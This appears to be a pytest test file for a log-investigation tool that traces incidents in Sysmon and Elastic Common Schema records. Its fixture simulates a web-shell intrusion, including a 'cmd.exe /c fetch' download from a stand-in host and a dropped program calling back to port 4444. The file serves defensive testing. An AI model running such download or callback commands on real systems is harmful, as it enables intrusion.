"""Logs as other shippers write them, and entities that few events show."""

import json
from random import Random

import pandas as pd
import pytest
from sysmon_days import ask, incidents, simulation

TOOL = "C:\\ProgramData\\sync helper (1).exe"
ECS = {
    "UtcTime": "@timestamp",
    "EventID": "event.code",
    "Hostname": "winlog.computer_name",
    "ProcessGuid": "process.entity_id",
    "Image": "process.executable",
    "CommandLine": "process.command_line",
    "ParentProcessGuid": "process.parent.entity_id",
    "ParentImage": "process.parent.executable",
    "SourceIp": "source.ip",
    "DestinationIp": "destination.ip",
    "DestinationPort": "destination.port",
    "TargetFilename": "file.path",
    "QueryName": "dns.question.name",
}


@pytest.fixture(scope="module")
def web():
    """A web server's shell drops a program, which calls an IPv6 address."""
    log = simulation.log.Log(Random(3))
    with pytest.MonkeyPatch.context() as patch:
        patch.setattr(simulation.log, "LOST", {})
        host = simulation.log.Host(log, "WEB1", "192.0.2.1", "ann", 0)
        server = host.running["svchost"].start(10, "C:\\Windows\\System32\\inetsrv\\w3wp.exe")
        server.connect(50, host.ip, 443)
        log.records[-1] |= {"Initiated": "false", "SourceIp": "203.0.113.9"}
        server.write(55, "C:\\inetpub\\wwwroot\\up.aspx")
        shell = server.start(60, "cmd.exe", "/c fetch http://198.51.100.20/a")
        tool = shell.start(80, shell.write(70, TOOL))
        tool.connect(90, "2001:db8::66", 4444, "drop.example.org")
        host.running["explorer"].start(200, "notepad.exe")
    return pd.DataFrame(log.records), {server.guid: {server.guid, shell.guid, tool.guid}}


@pytest.mark.parametrize(
    ("question", "words"),
    [
        ("Trace 2001:db8:0:0:0:0:0:66", "to sync helper (1).exe (WEB1)"),
        ("What did 203.0.113.9 do?", "cannot show that it caused"),
        ("Is 198.51.100.20 malicious?", "trace from cmd.exe"),
        ("Why did sync helper (1).exe run?", "trace from sync helper (1).exe"),
    ],
)
def test_each_kind_of_entity_leads_to_the_incident(web, question, words):
    inv = ask(question, web[0])
    assert incidents(inv) == web[1] and words in inv.answer
    assert "c:\\inetpub\\wwwroot\\up.aspx" in set(inv["indicators"]["indicator"])


def test_an_edit_takes_an_address_a_user_and_a_short_host_name(web):
    inv = ask("Trace cmd.exe", web[0])
    assert "[2001:db8::66]:4444" in set(inv["indicators"]["indicator"])
    inv.edit("round_1", params={"exclude": ["2001:db8::66", "ann"]})
    assert "endpoint" not in set(inv["indicators"]["kind"])
    inv.edit("round_1", params={"exclude": ["web1"]})
    assert not incidents(inv)


def test_the_elastic_common_schema_is_read(web, tmp_path):
    def shipped(record):
        fields = {ECS.get(key, f"winlog.event_data.{key}"): value for key, value in record.items()}
        if user := fields.pop("winlog.event_data.User", None):
            fields["user.domain"], fields["user.name"] = user.split("\\")
        if fields.pop("winlog.event_data.QueryResults", None):
            fields["dns.resolved_ip"] = ["2001:db8::66"]
        if initiated := fields.pop("winlog.event_data.Initiated", None):
            fields["network.direction"] = "ingress" if initiated == "false" else "egress"
        return fields

    records = [shipped(row.dropna().to_dict()) for _, row in web[0].iterrows()]
    (path := tmp_path / "ecs.ndjson").write_text("\n".join(map(json.dumps, records)))
    inv = ask("Trace 203.0.113.9", path)
    assert incidents(inv) == web[1]
    assert "drop.example.org" in set(inv["indicators"]["indicator"])
    assert ask("How many processes did ann start?", pd.DataFrame(records)).result.iloc[0, 0] == 1


def test_a_count_in_chinese_keeps_its_split(web):
    assert ask("每台主机有多少事件？", web[0]).goal.params["dimensions"] == ["Hostname"]


def test_a_missing_field_is_named(web):
    inv = ask("Trace 203.0.113.9", web[0].drop(columns="ProcessGuid"), review="none")
    assert inv.outcome == "unanswerable" and "no field ProcessGuid" in inv.answer
    assert "has no CommandLine" in ask("Trace notepad", web[0].drop(columns="CommandLine")).answer


@pytest.mark.parametrize(
    ("question", "count"),
    [
        ("How many times did w3wp.exe run?", 1),
        ("How many processes did cmd start?", 2),
        ("How many connections on WEB1?", 2),
        ("How many hosts contacted 2001:db8::66?", 1),
    ],
)
def test_a_count_takes_only_the_events_of_its_kind(web, question, count):
    assert ask(question, web[0]).result.iloc[0, 0] == count
